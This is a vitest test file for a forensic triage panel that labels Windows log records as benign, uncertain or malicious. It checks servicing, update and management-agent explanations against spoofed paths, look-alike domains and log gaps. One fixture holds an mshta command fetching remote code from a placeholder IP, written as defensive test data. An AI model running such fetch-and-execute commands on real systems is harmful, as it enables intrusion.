import { describe, expect, it } from 'vitest';
import { OFFLINE_ANALYSTS } from '../../src-main/panel/analysts';
import { runPanel } from '../../src-main/panel/orchestrator';
import { SETTINGS } from './builders';

const NOON = '2024-05-06T12:00:00.0000000Z';
const record = (fields, more = {}) => ({
  record_ref: JSON.stringify(fields),
  artifact: 'evtx',
  datetime: NOON,
  recovered: false,
  fields,
  ...more,
});
const fact = (kind, more = {}) => ({ kind, value: kind, text: `A ${kind}.`, ...more });
const period = (during) => fact('period', { during, from: '2024-05-06T11', to: '2024-05-06T13' });
const prevalence = (days, host_records = 100) =>
  fact('prevalence', { days, span_days: days, host_days: 30, host_records });
const nearby = (tactic, severity, fields) =>
  fact('nearby_finding', { value: tactic, tactics: [tactic], severity, sample: record(fields) });

async function panelOn(severity, records, facts = [], built_in = true) {
  const rule = fact('rule', { severity, built_in });
  const material = {
    kind: 'finding',
    severity,
    techniques: [],
    tactics: ['execution'],
    records,
    facts: [rule, ...facts],
  };
  const panel = await runPanel(material, OFFLINE_ANALYSTS, SETTINGS);
  expect(panel.artifacts.flatMap(({ rejections, failure }) => failure ?? rejections)).toEqual([]);
  return panel;
}
const labelOf = async (...args) => (await panelOn(...args)).convergence.label;

const COMMAND = record({ CommandLine: 'tool 🚨 /x', Image: 'C:\\Tools\\tool.exe', LogonId: '0x5001' });
const SERVICING = record({
  Image: 'C:\\Windows\\servicing\\TrustedInstaller.exe',
  TargetFilename: 'C:\\Windows\\a.dll',
});
const COMPONENT = record({ Path: 'C:\\Windows\\WinSxS\\Temp\\a.exe' }, { artifact: 'usn' });
const AS_SYSTEM = record({ SubjectUserSid: 'S-1-5-18', TargetUserName: 'owner' });
const viaAgent = (CommandLine) =>
  record({ ParentImage: 'C:\\Windows\\CCM\\CcmExec.exe', Image: 'C:\\Windows\\System32\\cmd.exe', CommandLine });
const download = (RemoteName) => record({ RemoteName });

describe('innocent explanations', () => {
  it.each([
    ['servicing', 'high', SERVICING, []],
    ['update files during an update', 'high', COMPONENT, [period('update')]],
    ['first boot', 'medium', AS_SYSTEM, [period('setup')]],
    ['a management agent that does this daily', 'medium', viaAgent('cmd /c inventory.cmd'), [prevalence(20)]],
    ["a vendor's download", 'medium', download('http://au.download.windowsupdate.com/a.cab'), []],
  ])('accepts %s', async (_, severity, one, facts) => {
    expect(await labelOf(severity, [one], facts)).toBe('BENIGN');
  });

  it.each([
    ['a borrowed name', record({ Image: 'C:\\Users\\a\\Windows\\servicing\\TrustedInstaller.exe' }), []],
    ['a file called update.exe', record({ Image: 'C:\\Program Files\\Update\\update.exe' }), [period('update')]],
    ['acting as SYSTEM every day', AS_SYSTEM, [prevalence(20), fact('false_positive')]],
    ['an update folder when nothing was updating', COMPONENT, []],
    ['a management agent that fetches code', viaAgent('mshta http://192.0.2.1/a'), [prevalence(20)]],
    ['a look-alike domain', download('http://download.windowsupdate.com.example.net/a.cab'), []],
    ['servicing that is in dispute', SERVICING, [fact('contradiction')]],
    ['a sample of the records', SERVICING, [fact('unseen_records')]],
  ])('does not accept %s', async (_, one, facts) => {
    expect(await labelOf('medium', [one], facts)).toBe('UNCERTAIN');
  });

  it('does not let explained records carry an unexplained one, and quotes that one', async () => {
    const { convergence, artifacts } = await panelOn('high', [SERVICING, COMMAND]);
    expect(convergence.label).toBe('MALICIOUS');
    expect(artifacts[1].evidence).toContainEqual(
      expect.objectContaining({ quote: 'tool 🚨 /x', span: { start: 0, end: 9 } }),
    );
  });

  it('never explains a critical finding away', async () => {
    expect(await labelOf('critical', [SERVICING])).toBe('MALICIOUS');
  });
});

describe('proof of an attack', () => {
  const GAPS = ['parser_warning', 'log_cleared', 'missing_artifact'].map((kind) => fact(kind));

  it('does not dispute a sound record because of gaps around it, but says what would fill each', async () => {
    const { convergence, artifacts } = await panelOn('high', [COMMAND], GAPS);
    expect(convergence.label).toBe('MALICIOUS');
    const settling = artifacts[2].claims.flatMap(({ settled_by }) => settled_by ?? []);
    expect(settling.join()).toMatch(/second record.*fresh copy.*Forwarded events.*Process auditing/);
  });

  it('takes a file name for presence only, until the file is known to have run', async () => {
    const file = record({ Path: 'C:\\Tools\\tool.exe' }, { artifact: 'mft' });
    expect(await labelOf('high', [file])).toBe('UNCERTAIN');
    expect(await labelOf('high', [file], [fact('corroboration', { value: 'prefetch' })])).toBe('MALICIOUS');
  });

  it('doubts a lone recovered record, and a lone match of an added rule on a busy host', async () => {
    expect(await labelOf('high', [{ ...COMMAND, recovered: true }])).toBe('UNCERTAIN');
    expect(await labelOf('high', [COMMAND], [prevalence(1, 500_000)], false)).toBe('UNCERTAIN');
    expect(await labelOf('high', [COMMAND], [prevalence(1, 500_000)], true)).toBe('MALICIOUS');
  });

  it.each([
    ['grave findings of the same session', 'high', '0x5001', 'MALICIOUS'],
    ['grave findings that are only close in time', 'high', '0x9999', 'UNCERTAIN'],
    ['other lesser findings', 'medium', '0x5001', 'UNCERTAIN'],
  ])('judges a lesser finding among %s', async (_, severity, LogonId, label) => {
    const company = ['persistence', 'discovery'].map((tactic) => nearby(tactic, severity, { LogonId }));
    expect(await labelOf('medium', [COMMAND], company)).toBe(label);
  });
});
